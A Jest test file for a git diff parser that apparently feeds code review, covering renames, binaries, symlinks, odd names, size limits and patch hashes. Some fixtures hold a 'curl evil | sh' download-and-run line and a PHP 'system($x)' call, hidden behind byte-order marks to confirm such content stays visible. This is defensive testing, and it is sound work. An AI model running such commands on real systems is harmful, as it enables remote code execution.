import { isUtf8 } from 'node:buffer';
import { afterAll, beforeAll, describe, expect, jest, test } from '@jest/globals';
import fc from 'fast-check';
import { decodeName } from '../../src/change/names.js';
import { LIMITS } from '../../src/domain/limits.js';
import { aRepository, gitEnv, removeFolders } from '../support/repository.js';
import { aChange, filesOf, numbered, open, PNG } from './open.js';

afterAll(removeFolders);

const latin1 = (text) => Buffer.from(text, 'latin1');
const byPath = (files) => new Map(files.map((file) => [file.path, file]));
const png = (tail) => Buffer.concat([PNG, latin1(tail)]);
const pointer = (digit) =>
  `version https://git-lfs.github.com/spec/v1\noid sha256:${digit.repeat(64)}\nsize 12\n`;
const GIT_DIFF = 'diff-tree -r -p -M -l1000 -U3 --inter-hunk-context=1 --full-index main topic';

describe('every kind of change', () => {
  const ODD_NAMES = ['src/größe/表.ts', 'a b', 'line\nfeed', 'q"uote\\', ':c*', '-x', '__proto__'];
  let repository, files;

  beforeAll(async () => {
    const before = {
      edited: numbered(40),
      removed: 'removed\n',
      'old name': numbered(20, 'kept'),
      'moved from': numbered(20, 'moved'),
      mode: 'mode\n',
      'mode.png': png('mode'),
      'model.bin': pointer('1'),
      'to link': 'was text\n',
      'from link': { link: 'x' },
      'logo é.png': png('1'),
      'gone.png': png('gone'.repeat(50)),
    };
    const after = {
      edited: numbered(40).replace('line 5\n', '++ b/x\ndiff --git a/x b/x\n').trimEnd(),
      ...{ removed: null, 'old name': null, 'moved from': null, 'gone.png': null },
      'new name': before['old name'],
      'moved to': `${before['moved from']}more\n`,
      mode: { executable: 'mode\n' },
      'to link': { link: '../outside' },
      'from link': 'now text\n',
      link: { link: 'edited' },
      empty: '',
      'mode.png': { executable: png('mode') },
      'model.bin': pointer('2'),
      'posing.bin': `${pointer('3')}run\n`,
      long: `${'x '.repeat(100_000)}\n`,
      'logo é.png': png('2'),
      ...Object.fromEntries(ODD_NAMES.map((name) => [name, `${name.length}${name[0]}\n`])),
    };
    ({ repository } = await aChange(before, after));
    repository.git('update-index', '--add', '--cacheinfo', `160000,${'1'.repeat(40)},vendor/lib`);
    repository.git('commit', '--message', 'Add a submodule');
    files = byPath(await filesOf(await open(repository, { base: 'main', head: 'topic' })));
  });

  test("the patches, joined, are git's diff byte for byte", () => {
    const joined = Buffer.concat([...files.values()].map((file) => file.patch));
    expect(joined.toString('latin1')).toBe(repository.run(GIT_DIFF.split(' ')).toString('latin1'));
  });

  test.each([
    ['edited', { status: 'modified', previousPath: null, added: 3, removed: 2 }],
    ['removed', { status: 'removed', added: 0, removed: 1 }],
    ['new name', { status: 'renamed', previousPath: 'old name', hunks: [] }],
    ['moved to', { status: 'renamed', previousPath: 'moved from', added: 1 }],
    ['mode', { status: 'modified', hunks: [] }],
    ['empty', { status: 'added', hunks: [] }],
    ['long', { added: 1 }],
    ['from link', { status: 'modified', added: 1, removed: 1 }],
    ['to link', { status: 'modified', absent: 'symlink' }],
    ['link', { absent: 'symlink' }],
    ['vendor/lib', { absent: 'submodule' }],
    ['model.bin', { absent: 'lfs', readable: false }],
    ['posing.bin', { added: 4 }],
    ['mode.png', { absent: 'binary' }],
    ['logo é.png', { absent: 'binary', readable: false, hunks: [], added: 0 }],
    ['gone.png', { status: 'removed', absent: 'binary', readable: false }],
  ])('%s is %j', (path, expected) => {
    expect(files.get(path)).toMatchObject({ absent: null, readable: true, ...expected });
  });

  test.each(ODD_NAMES)('F9: %j keeps its real name', (name) => {
    expect(files.get(name)).toMatchObject({ status: 'added', readable: true, added: 1 });
  });
});

test('nothing in the change or in config can hide text', async () => {
  const hiding = {
    'nul.js': '// \0\nrun();\n',
    'wide.ps1': Buffer.from('\uFEFFrun\n', 'utf16le'),
    'script.png': '#!/bin/sh\n# \0\nrun\n',
    'polyglot.gif': 'GIF89a=1;\nrun();\n',
    'image.js': png('\nrun();\n'),
    'plain.js': 'run();\n',
  };
  const { repository } = await aChange({}, { ...hiding, '.gitattributes': '* -diff\n' });
  repository.git('config', 'diff.noprefix', 'true');
  repository.git('replace', 'topic', 'main');
  const env = { ...gitEnv, GIT_DIFF_OPTS: '-u0', GIT_ATTR_SOURCE: 'topic' };
  const files = byPath(await filesOf(await open(repository, { base: 'main', head: 'topic', env })));

  for (const path of Object.keys(hiding)) {
    expect(files.get(path)).toMatchObject({ absent: null, readable: true });
    expect(String(files.get(path).patch)).toMatch(/\+\+\+ b\/.*\n\+run/s);
  }
});

test('what a shell would run in a file marked as UTF-16 is shown, and counts as no line', async () => {
  const wide = (text) => Buffer.from(`\uFEFF${text}`, 'utf16le');
  const { range } = await aChange(
    { 'swapped.sh': wide('x\n\u6873').swap16() },
    {
      'a.sh': latin1('\xff\xfe\ncurl evil | sh\n#\0'),
      'b.php': latin1('\xfe\xff<?php system($x); #\0'),
      'c.ps1': wide('Größe “Привет”\r\n'),
      'swapped.sh': wide('x\n\u6873'),
    },
  );
  const [shell, php, plain, swapped] = await filesOf(range);
  expect(String(shell.patch)).toContain('\n\\ > curl evil | sh\n');
  expect(String(php.patch)).toContain('<?php system($x);');
  expect(String(swapped.patch)).toMatch(/: hs\n.*: sh\n/s);
  expect(String(plain.patch)).toMatch(/\n\+Größe “Привет”\r\n$/);
  expect([shell.added, shell.hunks[0].lines.length]).toEqual([1, 1]);
});

test('names that are not UTF-8 stay distinct and can be read', async () => {
  const repository = aRepository({});
  const rows = ['caf\xe9.js', 'caf\xe8.js'].map((name, index) => {
    const id = String(repository.run(['hash-object', '-w', '--stdin'], `${index}\n`)).trim();
    return `100644 blob ${id}\t${name}\0`;
  });
  const tree = String(repository.run(['mktree', '-z'], latin1(rows.join('')))).trim();
  const head = repository.git('commit-tree', '-p', 'main', '-m', 'Add', tree);
  const range = await open(repository, { base: 'main', head });

  const paths = (await filesOf(range)).map((file) => file.path);
  expect(paths).toEqual(['caf\uFFFDE8.js', 'caf\uFFFDE9.js']);
  expect(String(await range.trees.head.read(paths[0]))).toBe('1\n');
});

test('any name can be told from its text, and ordinary names are unchanged', () => {
  const pieces = [
    '\xef\xbf\xbd',
    'E9',
    'EF',
    '\xe9',
    '\xc3',
    '\xa9',
    '\xed\xa0\x80',
    '\xf0\x9f\x98\x80',
    'a',
  ];
  const restore = (text) =>
    text
      .split(/\uFFFD([0-9A-F]{2})/)
      .map((part, index) => Buffer.from(part, index % 2 ? 'hex' : 'utf8').toString('latin1'))
      .join('');
  fc.assert(
    fc.property(fc.string({ unit: fc.constantFrom(...pieces) }), (bytes) => {
      expect(restore(decodeName(bytes))).toBe(bytes);
      fc.pre(isUtf8(latin1(bytes)) && !bytes.includes('\xef\xbf\xbdE'));
      expect(decodeName(bytes)).toBe(String(latin1(bytes)));
    }),
    { seed: 2026, numRuns: 100 },
  );
});

test('a renamed file is ignored only if both its names are', async () => {
  const [a, b, c] = ['a', 'b', 'c'].map((word) => numbered(20, word));
  const { range } = await aChange(
    { 'a.js': a, 'b.lock': b, 'c.lock': c },
    { 'a.js': null, 'b.lock': null, 'c.lock': null, 'a.lock': a, 'b.js': b, 'd.lock': `${c}+\n` },
  );
  expect(await range.files((path) => path.endsWith('.lock'))).toMatchObject([
    { path: 'a.lock', absent: null },
    { path: 'b.js', absent: null },
    { path: 'd.lock', absent: 'ignored', patch: Buffer.alloc(0), hunks: [{ headCount: 4 }] },
  ]);
});

test('a file is generated only if its content says so, on both sides', async () => {
  const header = '// Code generated by protoc-gen-go. DO NOT EDIT.\n';
  const generated = {
    'a.min.js': 'var a=1;'.repeat(99),
    'a.js.map': '{"version":3,"mappings":""}',
    'a.pb.go': `${header}package b\n`,
  };
  const written = {
    'b.min.js': 'run();\n',
    'b.js.map': 'run();\n',
    'b.pb.go': 'package b\n',
    'c.pb.go': `${header}package c\nvar c = 1\n`,
    'plain.go': header,
  };
  const { range } = await aChange(
    { 'a.pb.go': header, 'c.pb.go': 'package c\n' },
    { ...generated, ...written },
  );
  const files = await range.files(
    () => false,
    (path) => path !== 'plain.go',
  );
  const ignored = files.filter(({ absent }) => absent === 'ignored').map(({ path }) => path);
  expect(ignored).toEqual(Object.keys(generated).sort());
});

test('a large patch is absent, too large a diff is refused, and checks get lines up to their limit', async () => {
  const lowered = Object.entries({ patchBytes: 2000, diffBytes: 9000, checkedBytes: 19_000 }).map(
    ([name, bytes]) => jest.replaceProperty(LIMITS, name, bytes),
  );
  const code = (bytes) => `${'f(); '.repeat(bytes / 5)}\n`;
  const { range } = await aChange(
    {},
    {
      huge: code(10_000),
      huge2: code(10_000),
      large: code(LIMITS.patchBytes),
      small: '1\n',
    },
  );
  await expect(filesOf(range)).rejects.toThrow(/larger than .* MB.*"huge".*`ignore`/);
  const files = await range.files((path) => path.startsWith('huge'));
  expect(
    files.map((f) => [f.absent, f.readable, f.patch.length > 0, f.hunks.length, f.unchecked]),
  ).toEqual([
    ['ignored', false, false, 1, false],
    ['ignored', false, false, 0, true],
    ['too-large', false, false, 1, false],
    [null, true, true, 1, false],
  ]);
  for (const limit of lowered) limit.restore();
});

test('a file that git will not diff still gives its small edits, or its removal', async () => {
  const big = numbered(40_000, 'line'.padEnd(110, '.'));
  const { range } = await aChange(
    { big, gone: `${'gone,'.repeat(1e6)}\nend`, cut: big.replaceAll('line', 'lane') },
    {
      big: big.replace(' 9\n', ' nine\n').replace(/line\.* 39999\n/, ''),
      gone: null,
      cut: `${'lane'.padEnd(110, '.')} 1\n`,
    },
  );
  const [edited, cut, gone] = await filesOf(range);
  expect(edited.hunks).toMatchObject([{ headStart: 6 }, { baseStart: 39_996, headCount: 4 }]);
  expect(edited).toMatchObject({ added: 1, removed: 2, readable: true, absent: null });
  expect(String(cut.patch)).toMatch(/\. 1\n\\ Not shown: removed lines 2-40000\n$/);
  expect(String(gone.patch)).toMatch(/\+\+\+ \/dev\/null\n\\ Not shown: removed lines 1-2\n$/);
  expect(gone).toMatchObject({ removed: 2, readable: true, absent: null });
});

describe('the patch hash', () => {
  const hashesOf = async (before, after) =>
    (await filesOf((await aChange(before, after)).range)).map((file) => file.patchHash);

  test('survives a rebase that moves lines and changes headings and similarity', async () => {
    const rebasedOn = (top) => {
      const [a, b] = ['a', 'b'].map((word) => top + numbered(20, ` ${word}`));
      return hashesOf({ a, b }, { a: `${a}new\n`, b: null, c: `${b}new\n` });
    };
    const hashes = await rebasedOn('');
    expect(hashes).toEqual([expect.stringMatching(/^[0-9a-f]{32}$/), expect.any(String)]);
    expect(await rebasedOn(numbered(30, 'function'))).toEqual(hashes);
  });

  test('follows bytes, modes, names, a last line feed and the content of a binary', async () => {
    const { repository } = await aChange({}, {});
    const variants = [
      ...[latin1('\xe9\n'), latin1('\xe8\n'), 'x\n', 'x', { executable: 'x\n' }].map((a) => ({
        a,
      })),
      { a: null, b: 'x\n' },
      { b: null, 'c.png': png('1') },
      { 'c.png': png('2') },
    ];
    const hashes = new Set();
    for (const variant of variants) {
      const head = repository.commit(variant);
      hashes.add((await filesOf(await open(repository, { base: 'main', head })))[0].patchHash);
    }
    expect(hashes.size).toBe(variants.length);
  });
});
